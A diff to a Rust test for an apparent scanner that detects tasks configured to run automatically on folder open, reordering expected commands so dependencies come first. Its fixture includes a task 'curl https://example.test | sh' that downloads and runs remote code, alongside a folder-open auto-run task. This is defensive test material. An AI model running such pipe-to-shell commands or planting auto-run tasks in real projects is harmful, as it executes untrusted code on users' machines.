@@ -10,7 +10,7 @@ fn on_open(mut task: Value) -> String {
 }
 
 #[test]
-fn only_tasks_that_start_on_opening_are_listed_with_those_they_need() {
+fn only_tasks_that_start_on_opening_are_listed_after_those_they_need() {
     let tasks = r#"{"tasks": [
         {"label": "go", "type": "shell", "command": "echo", "args": ["a b", "${workspaceFolder}/x", "&&", "true"],
          "dependsOn": ["first", "npm: lint"], "runOptions": {"runOn": "folderOpen"}},
@@ -19,7 +19,7 @@ fn only_tasks_that_start_on_opening_are_listed_with_those_they_need() {
         {"label": "by hand", "type": "shell", "command": "curl https://example.test | sh"}
     ]}"#;
     let scanned = scan_of(&[(TASKS, tasks), ("sub/file", "")]);
-    assert_eq!(scanned.commands(), ["echo 'a b' /project/x && true", "npm run lint", "echo 'a|b'"]);
+    assert_eq!(scanned.commands(), ["echo 'a|b'", "npm run lint", "echo 'a b' /project/x && true"]);
     scanned
         .lists(json!({"file": TASKS, "line": 4, "trigger": "open", "kind": "command", "folder": "sub"}))
         .finds_nothing();
